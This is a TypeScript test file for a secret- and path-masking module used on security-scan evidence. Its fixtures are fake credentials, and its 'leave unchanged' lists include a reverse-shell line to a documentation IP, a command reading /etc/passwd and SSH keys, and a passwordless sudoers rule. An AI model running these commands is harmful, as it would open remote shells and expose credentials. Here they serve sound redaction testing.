import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { Masker } from './masker';

const masked = (text: string, evidence: unknown = text) => new Masker(evidence).text(text);
// Put together here, so that no secret scanner takes this file for a leak.
const fake = (prefix: string, length: number) => prefix + 'FAKE0'.repeat(20).slice(0, length);

describe('secrets', () => {
  it.each([
    ['api_key = "fixture0000"', 'api_key = "[masked]"'],
    ["PASSWORD='open sesame'", "PASSWORD='[masked]'"],
    ['{"clientSecret": "fake"}', '{"clientSecret": "[masked]"}'],
    [String.raw`{\"token\": \"fake-value\"}`, String.raw`{\"token\": \"[masked]\"}`],
    ['api_key: str = "fake-value"', 'api_key: str = "[masked]"'],
    ['secret = """fake value"""', 'secret = """[masked]"""'],
    ['env["DB_PASS"] = "fake"', 'env["DB_PASS"] = "[masked]"'],
    ['token = "cut-off-befo', 'token = "[masked]'],
    ['export DB_PASSWORD=fakefake', 'export DB_PASSWORD=[masked]'],
    ['password: fakefake\nuser: bob', 'password: [masked]\nuser: bob'],
    ['SECRET_KEY_BASE=0000fake', 'SECRET_KEY_BASE=[masked]'],
    ['STRIPE_KEY = "fake0000fake0000fake"', 'STRIPE_KEY = "[masked]"'],
    ['MAPS_KEY = "fake-maps-value"', 'MAPS_KEY = "[masked]"'],
    ['if password == "backdoor":', 'if password == "[masked]":'],
    ['os.getenv("API_KEY", "fake0000")', 'os.getenv("API_KEY", "[masked]")'],
    ['process.env.TOKEN || "fake0000"', 'process.env.TOKEN || "[masked]"'],
    ['deploy --token fake0000 now', 'deploy --token [masked] now'],
    ['the password is fake0000', 'the password is [masked]'],
    ['curl -u bob:fakefake x.test', 'curl -u bob:[masked] x.test'],
    ['Authorization: Bearer fake0000', 'Authorization: Bearer [masked]'],
    ['postgres://bob:f@ke@db.test/x', 'postgres://bob:[masked]@db.test/x'],
    ['https://x.test/a?token=fakefake&b=1', 'https://x.test/a?token=[masked]&b=1'],
    ['https://x.test/a?sig=fakefakefakefake', 'https://x.test/a?sig=[masked]'],
    ['Fake2031word is the login for the wiki', '[masked] is the login for the wiki'],
    ['open_session(host, user, "fake2031word")', 'open_session(host, user, "[masked]")'],
    ['The API key is fakefakeword.', 'The API key is [masked].'],
    ['Use password fakefakeword here', 'Use password [masked] here'],
    ['["--api-key",\n  "fake"]', '["--api-key",\n  "[masked]"]'],
    [
      '"token": {"type": "string",\n"default": "fake"}',
      '"token": {"type": "string",\n"default": "[masked]"}',
    ],
    [
      'pkg:npm/a?u=https%3A%2F%2Fci%3Afake%40r.test',
      'pkg:npm/a?u=https%3A%2F%2Fci%3A[masked]%40r.test',
    ],
    ['oracledb.connect("hr/fake@db/xe")', 'oracledb.connect("hr/[masked]@db/xe")'],
    ['kinit bob <<< "fake"', 'kinit bob <<< "[masked]"'],
    ['Password (test): fake', 'Password (test): [masked]'],
    ['open("Fake7word!")', 'open("[masked]")'],
    ['<password>fake</password>', '<password>[masked]</password>'],
    [`use ${fake('AKIA', 16)}.`, 'use [masked].'],
    [`use ${fake('ghp_', 36)}.`, 'use [masked].'],
    [`use ${fake('sk-', 32)}.`, 'use [masked].'],
    [`use ${fake('sk_live_', 12)}.`, 'use [masked].'],
    [`use ${fake('xoxb-', 24)}.`, 'use [masked].'],
    ['x = "fA3kE9fA3kE9fA3kE9fA3kE9fA3k"', 'x = "[masked]"'],
    [
      '-----BEGIN RSA PRIVATE KEY-----\nfakefake\nfake\n-----END',
      '-----BEGIN RSA PRIVATE KEY-----\n[masked]-----END',
    ],
  ])('masks %j', (text, expected) => {
    expect(masked(text)).toBe(expected);
  });

  it.each([
    'token = os.environ["API_TOKEN"]',
    'const key = process.env.API_KEY',
    'connect(password=password)',
    'API_KEY="${API_KEY}"',
    'api_key = "your-api-key"',
    'npm:jsonwebtoken:CVE-2022-23529',
    'jsonwebtoken: Insecure key handling',
    'Potential Generic Secret Assignment in source',
    'token_url = "https://auth.example.com/v2/token"',
    'max_tokens = 4096',
    'CACHE_KEY = "recent-searches"',
    'Basic authentication is off',
    'docker run -u 1000:1000 app',
    'https://example.com/Org/repo/commit/3f9a8b7c6d5e4f3a2b1c0d9e8f7a6b5c4d3e2f1a',
    'https://example.com/advisories/GHSA-h8r8-wccr-v5f2',
    'AbstractSingletonProxyFactoryBean',
    'task-runner-configuration-2024',
    'tough-cookie: prototype pollution in the memory store',
    '"js-cookie": "^3.0.1"',
    'jsonwebtoken 8.5.1 accepts a token signed with RS256',
    'The password is stored in plain text, and the token is logged.',
    'A password is required. Rotate the secret before 2031-03-04.',
    'Reads the credentials in ~/.aws/credentials',
    'Sends a token to collect2.example.com',
    'Authorization: missing check in the upload handler',
    'Accepted: the key is public, see CVE-2031-10001',
    'curl -H "Authorization: Bearer $API_TOKEN" https://x.example',
    'headers = {"Authorization": f"Bearer {token}"}',
    'docker login --password-stdin registry.example',
    'mysql -p shop',
    'mkdir -p build && docker run -p 8080:80 app',
    'cat /etc/passwd | grep root',
    'robot ALL=(ALL) NOPASSWD: ALL',
    'https://registry.example:8443/@shop/cart',
    'pkg:npm/%40shop/cart@1.4.0 and shop:1.2@sha256:ab12',
    'password = input("Password: ")',
    'The flaw is identified by CVE-2031-10001',
    'Signs the Uint8Array with an X509Certificate and Ed25519',
    'The admin page of Django@4.2.11 is in Report2031.pdf',
    'Commit 3f9a8b7c6d mends the account of claude-3-5-sonnet-20241022',
    'Orchard2031Plan is the name of the project',
    'Use it as the password',
    'input.bind("Jump", "Space")',
    'path = root / target',
    'Password authentication and token requirements apply to the secret infrastructure',
    'https://api.example/a?year=2031&UserName=bob',
  ])('leaves %j', (text) => {
    expect(masked(text)).toBe(text);
  });

  it('masks a secret from a source file wherever else it occurs, even in part', () => {
    const source = 'password = "lantern fake orchard 77"\ntoken = "fake42x"';
    const mask = new Masker({ sourceFiles: [{ text: source }] });
    expect(mask.text('login(lantern fake orchard 77)')).toBe('login([masked])');
    expect(mask.text('login(lantern fake orch')).toBe('login([masked]');
    expect(mask.text('?p=lantern+fake+orchard+77')).toBe('?p=[masked]');
    expect(mask.text('uses fake42x twice: fake42x')).toBe('uses [masked] twice: [masked]');
    expect(mask.text('a lantern')).toBe('a lantern');
  });

  it('finds any known secret at any place in any text', () => {
    const secrets = fc.stringMatching(/^[a-w]\d[a-z0-9]{6,40}$/);
    fc.assert(
      fc.property(secrets, fc.string(), fc.string(), (secret, before, after) => {
        expect(masked(before + secret + after, `token="${secret}"`)).not.toContain(secret);
      }),
    );
  });

  it('keeps ids whole, and apart where they hold a secret', () => {
    const mask = new Masker('password = "confidential"');
    const data = {
      key: 'npm:token:X-1',
      data_classification: 'confidential',
      note: 'confidential',
    };
    expect(mask.data(data)).toEqual({ ...data, note: '[masked]' });
    const [first, second] = [fake('ghp_', 30), fake('ghp_', 31)];
    expect(mask.data({ keys: [first, second, first] })).toEqual({
      keys: ['masked-2', 'masked-3', 'masked-2'],
    });
  });

  it('trusts no field name inside a server’s evidence', () => {
    const evidence: unknown = JSON.parse(
      '{"key":"token=fake0000","db_password":"abc","traits":{"a":"pwd=fake0001"},"__proto__":1}',
    );
    expect(JSON.stringify(new Masker(null).data({ analyzer: 'a', evidence }))).toBe(
      '{"analyzer":"a","evidence":{"key":"token=[masked]","db_password":"[masked]","traits":{"a":"pwd=[masked]"},"__proto__":1}}',
    );
  });

  // A pattern that backtracked without bound would not finish these within the test's time limit.
  it.each([
    'token',
    'token="',
    'key_a',
    'a://b:',
    'sk-',
    'eyJ-',
    'Bearer ',
    'password: a ',
    'key=a',
    'key for a ',
    'token=a("',
    'pass ',
    'mysql ',
    'a:b',
    'echo ',
    'user Aa11bbbb ',
    'bind("a",',
    'jwt.sign(',
    '"token": {',
    '"password" ',
    '|key',
    '/home/',
    '/a b',
    'C:\\',
    '-----BEGIN PRIVATE KEY----- ',
  ])('gets through a megabyte of %j', (piece) => {
    expect(masked(`${piece.repeat(1e6 / piece.length)}\n\n; pwd=fake0000`)).not.toContain(
      'fake0000',
    );
  });
});

describe('paths', () => {
  it.each([
    ['at /home/dana/work/app/src/server.py:13.', 'at …/src/server.py:13.'],
    ['leak-src-/Users/dana/app/server.py-13', 'leak-src-…/app/server.py-13'],
    ['cat /home/dana/.netrc', 'cat …/.netrc'],
    ['cd /home/dana', 'cd …'],
    [String.raw`in C:\Users\Dana Lee\app\a.py now`, 'in …/app/a.py now'],
    [String.raw`"C:\\Users\\dana\\a.py"`, '"…/a.py"'],
    [String.raw`\\files\team\app\a.py`, '…/app/a.py'],
    ['file:///home/dana/app/a.py', '…/app/a.py'],
    ['/mnt/c/Users/dana/a.py', '…/a.py'],
    ['/tmp/scan_x1/skill/SKILL.md', '…/skill/SKILL.md'],
  ])('shortens %j', (text, expected) => {
    expect(masked(text)).toBe(expected);
  });

  it.each([
    'cat /etc/passwd ~/.ssh/id_rsa',
    'bash -i >& /dev/tcp/203.0.113.1/4444',
    'https://example.com/home/dana/page',
    'POST /api/v1/users/7',
    'sh /tmp/x.sh',
    'src/home/page/index.ts',
    String.raw`\\d+\\s*`,
  ])('leaves %j, which is evidence', (text) => {
    expect(masked(text)).toBe(text);
  });

  it('learns an unusual root, spaces included, from a file’s path', () => {
    const file = '/nfs/dana/Client Work/app/src/a.py';
    expect(masked(`found at ${file}:3`, { file })).toBe('found at …/src/a.py:3');
  });

  it('keeps two files apart', () => {
    const mask = new Masker(null);
    const paths = ['/srv/a/src/index.ts', '/srv/b/src/index.ts', '/srv/a/src/index.ts'];
    expect(paths.map((path) => mask.path(path))).toEqual([
      '…/src/index.ts',
      '…2/src/index.ts',
      '…/src/index.ts',
    ]);
  });
});

describe('a secret that is sought elsewhere', () => {
  const learnt = (...secrets: string[]) => new Masker(secrets.map((password) => ({ password })));

  it('is not pieced together from several', () => {
    expect(learnt('x1resour', 'esourc2y', 'z3source').text('get_resource')).toBe('get_resource');
  });

  it('takes no part of a phrase for the phrase', () => {
    const mask = learnt('the configuration is not saved');
    expect(mask.text('put_storage configuration now')).toBe('put_storage configuration now');
    expect(mask.text('say the configuration is not saved')).toBe('say [masked]');
  });

  it('leaves a folder of plain words alone', () => {
    const mask = learnt('release-helper', 'release-helper:v2', 'fake42x');
    expect(mask.path('release-helper-plugin/a.md')).toBe('release-helper-plugin/a.md');
    expect(mask.path('notes/fake42x.md')).toBe('notes/[masked].md');
  });

  it('is not the name of a field that holds one', () => {
    expect(learnt('nextForwardToken').text('Pass nextForwardToken on')).toContain('nextForward');
  });
});
